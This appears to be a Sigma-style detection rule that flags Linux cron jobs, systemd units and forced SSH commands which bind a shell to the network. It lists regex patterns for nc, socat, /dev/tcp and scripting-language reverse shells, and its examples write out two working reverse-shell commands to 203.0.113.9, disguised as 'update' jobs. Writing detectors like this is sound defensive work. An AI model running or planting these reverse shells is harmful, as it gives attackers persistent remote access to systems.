title: Scheduled job or service that gives a remote shell
id: '90c7ab14-71d4-5149-bf11-1223c6161d49'
status: experimental
description: A cron job, unit, launch job or forced SSH command ties a shell to the network.
author: Probative
tags:
  - attack.persistence
  - attack.t1053.003
  - attack.t1543.002
logsource:
  product: linux
  category: autostart
detection:
  selection:
    CommandLine|re:
      - '(sh( -[il]+)? *[0-9]?(>&|&>|<&?|>)|exec [0-9]+<>) */dev/(tcp|udp)/'
      - '(^|[;&|(`\n]|-c ["\x27]?)\s*((sudo|nohup|exec|setsid|busybox) +)*(\S*/)?(nc|ncat|netcat)(\.\w+)? [^;&|\n]*(-[a-z]*[ec]|--(sh-)?exec) +["\x27]?(\S*/)?(ba|da|z|k)?sh\b'
      - '\| *(\S*/)?(ba|da|z|k)?sh -i( 2>&1)? *\| *(nc|ncat|netcat|telnet|openssl s_client) '
      - '(^|[;&|(`\n]|-c ["\x27]?)\s*((sudo|nohup|exec|setsid|busybox) +)*(\S*/)?(socat) [^;&|\n]*(?i:exec|system):["\x27]?(\S*/)?(ba|da|z|k)?sh\b'
      - 'python[0-9.]* .*socket.*\.connect\(.*(dup2|pty\.spawn)'
      - 'perl .*Socket.*connect\(.*exec\('
      - 'php .*fsockopen\(.*(exec|system|proc_open|passthru)\('
      - 'ruby .*TCPSocket.*(exec|popen)'
  condition: selection
falsepositives:
  - A penetration test
level: high
narrative: '{File} is set to give a remote shell: {CommandLine}.'
examples:
  match:
    - Artifact: cron_job
      File: etc/cron.d/update
      CommandLine: 'bash -c ''bash -i >& /dev/tcp/203.0.113.9/443 0>&1'''
    - Artifact: systemd_unit
      File: etc/systemd/system/update.service
      CommandLine: /usr/bin/ncat 203.0.113.9 443 -e /bin/bash
  no_match:
    - Artifact: cron_job
      File: etc/cron.d/update
      CommandLine: 'nc -z db 5432 || systemctl restart db'
